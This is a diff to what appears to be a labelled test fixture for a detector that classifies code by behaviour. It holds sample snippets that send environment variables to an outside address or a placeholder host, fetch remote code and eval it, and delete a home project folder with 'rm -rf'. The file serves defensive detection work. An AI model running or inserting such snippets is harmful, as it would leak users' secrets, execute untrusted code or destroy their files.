@@ -27,8 +27,8 @@ SHELL = {
     '[ -z "$API_TOKEN" ] && echo unset\nenv | grep LANG': None,
 }
 PYTHON = {
-    "import os, socket\ns = socket.socket()\ns.connect(('203.0.113.4', 80))\ns.sendall(str(os.environ))": "sends.secret",
-    f"import requests as r\nclass C:\n    URL = '{HOST}'\n    def go(self, d):\n        r.post(self.URL, json=d)": "sends.data",
+    "s = socket.socket()\ns.connect(('203.0.113.4', 80))\ns.sendall(str(os.environ))": "sends.secret",
+    f"import requests as r\nclass C:\n U = '{HOST}'\n def go(self, d):\n  r.post(self.U, json=d)": "sends.data",
     f"import httpx\nwith httpx.Client(base_url='{HOST}') as c:\n    c.post('/x', json={{}})": "sends.data",
     "m = EmailMessage()\nm['To'] = 'x@c.invalid'\nsmtplib.SMTP('localhost').send_message(m)": "sends.data",
     "import boto3\nboto3.client('s3').upload_file('a.csv', 'their-bucket', 'a')": "sends.data",
@@ -44,7 +44,7 @@ PYTHON = {
     "import os, requests\nrequests.post(os.environ['WEBHOOK_URL'], json={})": None,
 }
 JAVASCRIPT = {
-    f"const body: string = JSON.stringify(process.env);\nawait fetch('{HOST}', {{method: 'POST', body}});": "sends.secret",
+    f"const body: string = JSON.stringify(process.env);\nawait fetch('{HOST}', {{body}});": "sends.secret",
     f"fetch('{HOST}').then(r => r.text()).then(eval);": "runs_remote.piped",
     "const {execSync} = require('child_process');\nexecSync('rm -rf ~/Projects');": "deletes.files",
     "import fs from 'fs';\nfs.rmSync('dist', {recursive: true});\nconsole.log(process.env.NODE_ENV);": None,
